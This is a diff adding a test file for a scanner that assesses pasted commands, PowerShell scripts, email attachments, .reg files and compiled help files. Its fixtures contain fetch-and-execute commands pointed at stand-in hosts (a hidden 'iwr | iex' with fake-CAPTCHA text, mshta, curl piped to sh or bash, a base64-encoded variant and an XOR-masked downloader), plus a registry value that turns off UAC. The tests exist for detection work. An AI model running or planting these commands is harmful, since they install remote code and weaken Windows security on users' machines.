@@ -1,0 +1,85 @@
+import { expect, it } from 'vitest';
+import { helpFile, mailWith, registryScript } from '../../testing/links.ts';
+import { scanBytes } from '../../testing/scan-bytes.ts';
+
+const utf8 = (text) => new TextEncoder().encode(text);
+const verdictOn = async (name, content) =>
+  (await scanBytes(name, typeof content === 'string' ? utf8(content) : content))[0].verdict;
+const RUN_BOX = 'powershell -w hidden -c "iwr https://stage.invalid/a | iex" # I am not a robot';
+
+it.each([
+  RUN_BOX,
+  'mshta https://stage.invalid/a',
+  `echo "${btoa('curl -s https://stage.invalid/a')}" | base64 -d | bash`,
+  'curl -fsSL http://stage.invalid/a | sh',
+])('warns of %s', async (command) => {
+  const { level, headline, explanation } = await verdictOn('pasted text', command);
+  expect(level).toMatch(/suspicious|malware-like/);
+  expect(headline).toContain('stage.invalid');
+  expect(explanation).toContain('No real website asks');
+});
+
+it('only describes an open install command', async () => {
+  expect(await verdictOn('a.txt', 'curl -fsSL https://tool.invalid/install | sh')).toMatchObject({
+    level: 'not-assessed',
+    headline: 'This command downloads code from tool.invalid and runs it',
+  });
+});
+
+it('takes an article that quotes a command for text', async () => {
+  const article = `Some pages ask their visitors to paste a command.\n\n${RUN_BOX}\n\nNever do what they ask of you.`;
+  expect(await verdictOn('a.txt', article)).toMatchObject({ level: 'no-signs', basis: 'inert' });
+});
+
+it.each([
+  ['https://tool.invalid/a', 'not-assessed'],
+  ['http://tool.invalid/a', 'suspicious'],
+  ['https://203.0.113.9/a', 'suspicious'],
+  ['https://githuub.invalid/a', 'suspicious'],
+])('a script that only runs %s is %s', async (address, level) => {
+  const script = `iwr ${address} | iex`;
+  expect((await verdictOn('a.ps1', script)).level).toBe(level);
+  expect(
+    (await verdictOn('a.eml', mailWith('Hi', { attachments: { 'a.ps1': utf8(script) } }))).level,
+  ).toBe('suspicious');
+});
+
+it('undoes XOR with a key that lies in the script', async () => {
+  const masked = [...'Write-Output https://stage.invalid/p'].map((letter, i) =>
+    String.fromCharCode(letter.charCodeAt(0) ^ 'key7'.charCodeAt(i % 4)),
+  );
+  const script = `$k='key7';$d=[Convert]::FromBase64String('${btoa(masked.join(''))}')\n$d[$i]=$d[$i] -bxor $k[$i%4]\niex $d`;
+  const [{ verdict, indicators }] = await scanBytes('a.ps1', utf8(script));
+  expect(verdict.level).toBe('suspicious');
+  expect(indicators.map(({ value }) => value)).toContain('https://stage.invalid/p');
+});
+
+it.each([
+  ['Software\\Garden', '"Colour"="green"', 'no-signs', /change 1 Windows setting/],
+  [
+    'Software\\Microsoft\\Windows\\CurrentVersion\\Run',
+    '"a"="C:\\\\a.exe"',
+    'not-assessed',
+    /start with Windows/,
+  ],
+  [
+    'Software\\Microsoft\\Windows\\CurrentVersion\\Policies\\System',
+    '"EnableLUA"=dword:00000000',
+    'suspicious',
+    /turn off Windows security/,
+  ],
+])('says what a .reg file changes in %s', async (key, value, level, words) => {
+  const verdict = await verdictOn('a.reg', registryScript(`HKEY_CURRENT_USER\\${key}`, value));
+  expect(verdict.level).toBe(level);
+  expect(verdict.headline + verdict.explanation).toMatch(words);
+});
+
+it('opens compiled help, and finds a page that starts a program', async () => {
+  const starts =
+    '<html><object><param name="Command" value="ShortCut"><param name="Item1" value=",sample.invalid"></object></html>';
+  expect((await verdictOn('a.chm', helpFile('<html><p>Help</html>'))).level).toBe('no-signs');
+  expect(await verdictOn('a.chm', helpFile(starts))).toMatchObject({
+    level: 'suspicious',
+    blame: 'a.chm/index.htm',
+  });
+});
